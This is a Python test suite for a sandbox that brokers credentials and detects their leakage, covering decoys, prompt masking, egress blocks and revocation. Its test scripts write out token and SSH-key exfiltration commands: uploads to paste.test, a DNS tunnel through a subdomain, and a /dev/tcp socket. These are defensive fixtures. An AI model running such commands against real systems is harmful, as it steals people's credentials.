"""What the detector makes of a brokered sandbox: alerts, verdicts, traces and revocation."""
import base64
import gzip
import json
import threading

from support import MODES, PROGRAM, ROOT, USER, Case, Response, cli, wait_for, world

PRELUDE = r"""
try() { curl -s -o "$HOME/answer" -w '%{http_code} ' "$@"; }
prompt() { try https://api.anthropic.com/v1/messages -H "x-api-key: $ANTHROPIC_API_KEY" "$@"; }
"""
WEBSOCKET = """
import json, socket, ssl, sys, wsproto
from wsproto.events import Message, Request
peer = ssl.create_default_context().wrap_socket(socket.create_connection((sys.argv[1], 443)),
                                                server_hostname=sys.argv[1])
client = wsproto.WSConnection(wsproto.ConnectionType.CLIENT)
for event in Request(sys.argv[1], sys.argv[2]), Message(json.dumps({"input": sys.stdin.read()})):
    peer.sendall(client.send(event))
    client.receive_data(peer.recv(65536) or None)
    print(type(next(client.events())).__name__, end=" ")
"""


def allowing(*hosts):
    return [word for host in hosts for word in ("--allow", host)]


def outline(alert):
    own = alert["credtrace"]
    return alert["rule"]["id"], own["severity"], own["blocked"]


class DetectionCase(Case):
    def setUp(self):
        super().setUp()
        self.env["GITHUB_TOKEN"] = self.fake("github")
        self.env["ANTHROPIC_API_KEY"] = self.fake("anthropic")
        self.github = self.serve("api.github.com")
        self.anthropic = self.serve("api.anthropic.com")
        self.other = self.serve("paste.test")
        self.allowed = allowing("api.github.com", "api.anthropic.com", "paste.test")

    def statuses(self, script, *options, **more):
        """Runs a script, which prints each request's status. Checks that a replay says the same."""
        result = self.broker(PRELUDE + script, *self.allowed, *options, **more)
        replayed = self.out / "replayed.ndjson"
        self.credtrace("replay", "--json", replayed, self.trace)
        self.assertEqual(cli.read_records(replayed), cli.read_records(self.json))
        self.terminal = result.stderr
        return result.stdout.split()

    def facts(self, kind):
        lines = gzip.decompress(self.trace.read_bytes()).splitlines()
        return [fact for fact in map(json.loads, lines) if fact.get("type") == kind]

    def alert_at(self, path):
        [alert] = [one for one in self.alerts() if one.get("url", {}).get("path") == path]
        return alert


class Decoys(DetectionCase):
    def test_an_ordinary_job_is_clean_and_each_request_is_one_fact(self):
        self.write(".netrc", "machine api.github.com login me password {{github.2}}\n")
        for mode in sorted({USER, ROOT} & set(MODES)):
            with self.subTest(mode):
                self.assertEqual(self.statuses("""
                    try -H "Authorization: Bearer $GITHUB_TOKEN" https://api.github.com/user
                    cat ~/.netrc /dev/urandom | tail -c +1000 | head -c 300000 |
                        try --http1.1 -T - https://paste.test/random
                    """, mode=mode), ["200", "200"])
                noted = [one for one in self.alerts() if one["credtrace"]["exit"] != "stdout"]
                self.assertEqual((noted, self.summary()["reasons"]), ([], []))

                programs = {tuple(fact["process"]): fact["executable"]
                            for fact in self.facts("exec")}
                sends = {fact["connection"]: fact for fact in self.facts("send")
                         if fact["exit"] == "network"}.values()
                self.assertEqual(
                    [(send["host"], send["path"], programs[tuple(send["process"])],
                      len(send.get("attached", []))) for send in sends],
                    [("api.github.com", "/user", "/usr/bin/curl", 1),
                     ("paste.test", "/random", "/usr/bin/curl", 0)])
                self.assertEqual([fact["status"] for fact in self.facts("sent")
                                  if fact.get("brokered")], [200, 200])
                self.assertIn("3 decoys", self.terminal)

    def test_a_decoy_is_passed_where_it_is_harmless_and_blocked_at_any_other_host(self):
        self.env["CI_JOB_JWT"] = self.fake("ci_jwt")
        self.write(".ssh/id_ed25519", "{{ssh}}")
        self.write(".ssh/id_rsa", "{{pem}}")
        relayed = []
        self.serve_raw("paste.test", 7000, lambda peer: relayed.append(peer.recv(999)))
        self.assertEqual(self.statuses("""
            echo "$GITHUB_TOKEN" >&2
            try https://api.github.com/gists -d "text=$GITHUB_TOKEN"
            (env; cat ~/.ssh/id_*) | prompt --data-binary @-
            try https://paste.test/header -H "Authorization: Bearer $GITHUB_TOKEN"
            try "https://paste.test/query?q=$(base64 -w0 <<<$GITHUB_TOKEN)"
            env | gzip | try --http1.1 -T - https://paste.test/stream
            try "https://$(printf %s "$GITHUB_TOKEN" | base32 -w0 | cut -c-60).tunnel.test"
            exec 3<>/dev/tcp/paste.test/7000; echo "$GITHUB_TOKEN" >&3; cat <&3 2>/dev/null; true
            """), ["200", "200", "403", "403", "403", "000"])

        self.assertEqual((self.other.requests, b"".join(relayed)), ([], b""))
        self.assertNotIn("***", self.anthropic.requests[0].body.decode())
        for path in "/gists", "/v1/messages":
            self.assertEqual(outline(self.alert_at(path)), ("decoy-exposed", "low", False))
        blocked = [one for one in self.alerts() if one["credtrace"]["severity"] == "high"]
        self.assertEqual({outline(one) for one in blocked},
                         {("decoy-sent-elsewhere", "high", True)})
        self.assertEqual([one["credtrace"]["exit"] for one in blocked],
                         ["network"] * 3 + ["dns", "network"])
        self.assertEqual({one["process"]["name"] for one in blocked}, {"curl", "bash"})
        for alert in self.alerts():
            if alert["credtrace"]["evidence"] == "value":
                self.assertIn("nothing needs rotating", alert["credtrace"]["advice"])
                self.assertTrue(all(held["decoy"] for held in alert["credtrace"]["credentials"]))

        with self.subTest("explain never proposes a home that would get the real value"):
            result = self.credtrace("explain", self.trace, self.alert_at("/query")["event"]["id"])
            self.assertIn("the value is a decoy", result.stderr)
            self.assertEqual(json.loads(result.stdout).keys() & {"homes", "exceptions"},
                             {"exceptions"})


class RealSecrets(DetectionCase):
    def test_one_that_was_not_brokered_is_masked_in_a_prompt_and_refused_elsewhere(self):
        found, copy, key = self.fake("github.2"), self.fake("github"), self.fake("pem")
        text = f"a\n{found}\né {base64.b64encode(copy.encode()).decode()}\n{key}z"
        self.write("notes/prompt", json.dumps({"messages": [{"content": text}]}))
        self.write("notes/token", found)
        self.write("notes/websocket.py", WEBSOCKET)
        openai = self.serve("api.openai.com", lambda _: Response(on_message=lambda _: ["done"]))
        expected = ["200", "200", "AcceptConnection", "TextMessage", "403", "403", "403"]
        self.assertEqual(self.statuses("""
            cd ~/notes
            prompt --data-binary @prompt
            gzip <prompt | prompt -H "Content-Encoding: gzip" --data-binary @-
            python3 websocket.py api.openai.com /v1/responses <token
            prompt -d "{\\"file\\": \\"$(gzip <token | base64 -w0)\\"}"
            try https://paste.test/upload --data-binary @token
            try https://api.github.com/user -H "Authorization: Bearer $(cat token)"
            """, "--allow", "api.openai.com"), expected)

        self.assertEqual((self.other.requests, self.github.requests), ([], []))
        self.assertEqual(len(self.anthropic.requests), 2)
        for request in self.anthropic.requests:
            self.assert_no_secret(request.content)
            masked = json.loads(request.content)["messages"][0]["content"]
            self.assertRegex(masked, r"(?s)^a\nghp_\*{36}\né .*z$")
        self.assertEqual(json.loads(openai.messages[0]), {"input": "ghp_" + "*" * 36})
        self.assertEqual(
            [(*outline(one), one["credtrace"].get("masked", False)) for one in self.alerts()
             if one["credtrace"]["evidence"] == "value"],
            [("secret-in-prompt", "critical", True, True)] * 3 +
            [("secret-in-prompt", "critical", True, False),
             ("secret-sent-elsewhere", "critical", True, False),
             ("unbrokered-secret-used", "medium", True, False)])
        self.assertIn("was not brokered", (self.home / "answer").read_text())

    def test_a_passed_one_works_at_its_home_and_nowhere_else(self):
        self.assertEqual(self.statuses("""
            try https://api.github.com/user -H "Authorization: Bearer $GITHUB_TOKEN"
            prompt -d "{\\"text\\": \\"$GITHUB_TOKEN $ANTHROPIC_API_KEY\\"}"
            try https://api.github.com/gists -d "text=$GITHUB_TOKEN"
            try https://paste.test/upload -H "Authorization: Bearer $GITHUB_TOKEN"
            """, "--pass", "GITHUB_TOKEN"), ["200", "200", "403", "403"])
        self.assertEqual([request.headers["authorization"] for request in self.github.requests],
                         [f"Bearer {self.fake('github')}"])
        self.assertRegex(json.loads(self.anthropic.requests[0].body)["text"],
                         r"^ghp_\*{36} sk-ant-[^*]+$")
        self.assertEqual({outline(one) for one in self.alerts()
                          if one["url"]["path"] == "/v1/messages"},
                         {("secret-in-prompt", "critical", True), ("decoy-exposed", "low", False)})
        self.assertIn("1 decoy and 1 credential", self.terminal)


class Refusals(DetectionCase):
    def test_a_refusal_or_a_denial_is_an_alert_and_a_dead_destination_is_not(self):
        self.names["dead.test"] = "203.0.113.9"
        grants = self.rules(grants=[{"credential": "github", "host": "api.github.com",
                                     "methods": ["GET"]}])
        self.assertEqual(self.statuses("""
            try -X DELETE https://api.github.com/repos/a/b -H "Authorization: token $GITHUB_TOKEN"
            try https://telemetry.test/
            try https://203.0.113.77/
            try https://dead.test/
            """, *grants, "--allow", "dead.test"), ["403", "000", "000", "502"])
        refused, lookup, connection = self.alerts()
        self.assertEqual(outline(refused), ("request-refused", "medium", True))
        self.assertEqual(refused["credtrace"]["refusal"], "no_grant")
        self.assertIn("api.github.com:443, blocked, DELETE /repos/a/b", self.terminal)
        for alert, entry in (lookup, "telemetry.test"), (connection, "203.0.113.77:443"):
            self.assertEqual(outline(alert), ("egress-blocked", "medium", True))
            self.assertEqual(alert["process"]["name"], "curl")
            self.assertTrue(alert["credtrace"]["advice"].endswith(f"--allow {entry}"))

        page = self.out / "report.html"
        self.credtrace("report", self.trace, "--html", page)
        for host in "api.github.com", "dead.test":
            self.assertIn(f'"port":443,"names":["{host}"]', page.read_text())

    def test_revoke_cuts_open_streams_and_all_later_requests(self):
        over = threading.Event()
        self.addCleanup(over.set)

        def events():
            yield b"data: first\n"
            over.wait()

        self.serve("stream.test", lambda _: Response(stream=events()))
        for mode in sorted({USER, ROOT} & set(MODES)):
            with self.subTest(mode):
                run = self.start_broker(
                    PRELUDE + "curl -sN https://stream.test || echo cut; try https://paste.test; :",
                    "--sandbox", "job-17", "--allow", "stream.test", *self.allowed, mode=mode)
                self.assertEqual(run.stdout.readline(), "data: first\n")
                user = world.as_user() if mode == USER else []
                said = self.call(*user, PROGRAM, "revoke", "job-17").stdout
                self.assertIn("cut off from the network (streams closed: 1)", said)
                self.assertIn("2 decoys, for which nothing needs rotating", said)
                wait_for(lambda: run.poll() is not None, "the command's end")
                self.assertEqual((run.stdout.read().split(), self.other.requests),
                                 (["cut", "000"], []))
                self.assertEqual({one["credtrace"].get("refusal") for one in self.alerts()},
                                 {"revoked"})
